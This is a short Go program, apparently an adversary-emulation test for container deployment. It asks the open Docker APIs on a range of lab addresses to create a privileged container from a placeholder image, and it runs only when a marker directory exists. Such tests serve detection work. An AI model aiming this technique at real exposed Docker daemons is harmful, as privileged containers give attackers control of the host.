// T1610: asks lab hosts' open container APIs for a privileged dummy container.
package main

import (
	"fmt"
	"net/http"
	"os"
	"strings"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	c := http.Client{Timeout: time.Second}
	for i := 30; i < 42; i++ {
		body := strings.NewReader(`{"Image":"registry.example/none","HostConfig":{"Privileged":true}}`)
		c.Post(fmt.Sprintf("http://192.0.2.%d:2375/containers/create", i), "application/json", body)
	}
}
